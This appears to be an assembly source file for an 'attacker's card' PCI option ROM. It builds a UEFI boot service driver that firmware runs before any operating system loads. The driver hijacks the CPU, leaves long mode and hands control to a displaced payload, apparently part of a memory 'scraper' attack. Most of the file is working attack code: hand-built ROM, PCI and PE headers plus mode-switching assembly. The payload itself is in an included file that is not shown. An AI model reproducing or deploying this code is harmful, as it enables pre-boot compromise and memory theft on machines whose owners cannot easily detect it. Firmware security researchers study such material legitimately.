/* The boot ROM of the attacker's card, for UEFI (UEFI 2.10, 14.4.2).
 *
 * It holds a driver, which the firmware loads as it starts the PCI bus and calls in long mode,
 * before it loads any operating system. The driver never returns.
 */
#include "attacks/scraper/rom.inc"

#define ROM_BLOCKS  256 /* of 512 bytes; rom.py fills the ROM up to this size */
#define DRIVER_SIZE (ROM_BLOCKS * 512 - (rom - start_of_rom))

/* Microsoft's PE Format. */
#define MACHINE_X64         0x8664
#define BOOT_SERVICE_DRIVER 11
#define EXECUTABLE_IMAGE    0x0002
#define CODE_READ_WRITE_RUN 0xe0000020
#define ALIGNMENT           32
#define DATA_DIRECTORIES    6

    .text
start_of_rom:
    .word 0xaa55, ROM_BLOCKS
    .long 0x0ef1
    .word BOOT_SERVICE_DRIVER, MACHINE_X64, 0 /* not compressed */
    .org 0x16
    .word rom - start_of_rom, pci_data - start_of_rom, 0
pci_data:
    .ascii "PCIR"
    .word CARRIER_VENDOR, CARRIER_DEVICE, 0, 24
    .byte 0, 0, 0, 0 /* revision and class */
    .word ROM_BLOCKS, 0
    .byte 3, 0x80    /* UEFI code; the last image */
    .word 0

/* The driver's file. It has one section and no relocations, and is loaded just as it lies here. */
    .balign 512
rom:
    .ascii "MZ"
    .skip 0x3a
    .long AT(file_header)
file_header:
    .ascii "PE\0\0"
    .word MACHINE_X64, 1
    .long 0, 0, 0
    .word section - optional_header, EXECUTABLE_IMAGE
optional_header:
    .word 0x20b, 0
    .long 0, 0, 0, AT(start), AT(start)
    .quad 0 /* it runs at any address */
    .long ALIGNMENT, ALIGNMENT
    .skip 16 /* versions */
    .long DRIVER_SIZE, AT(start), 0
    .word BOOT_SERVICE_DRIVER, 0
    .skip 36 /* stack, heap and flags */
    .long DATA_DIRECTORIES
    .skip 8 * DATA_DIRECTORIES
section:
    .ascii ".text\0\0\0"
    .long DRIVER_SIZE - AT(start), AT(start), DRIVER_SIZE - AT(start), AT(start)
    .long 0, 0, 0, CODE_READ_WRITE_RUN

    .balign ALIGNMENT
start:
    cli
    .set place, 0
    .irp register, eax, ecx, edx, ebx, esp, ebp, esi, edi
    mov %\register, job + place(%rip)
    .set place, place + 4
    .endr

    lea rom(%rip), %rbx
    add %rbx, gdt_pointer + 2(%rip)
    lgdt gdt_pointer(%rip)
    lea 1f(%rip), %rax
    push $CODE_SELECTOR
    push %rax
    lretq

    .code32
1:  mov $CR0_PE, %eax
    mov %eax, %cr0
    mov $MSR_EFER, %ecx
    xor %eax, %eax
    xor %edx, %edx
    wrmsr
    DISPLACE_AND_RUN
gdt_pointer:
    .word . - gdt - 1
    .quad AT(gdt)

    .balign 16
job:
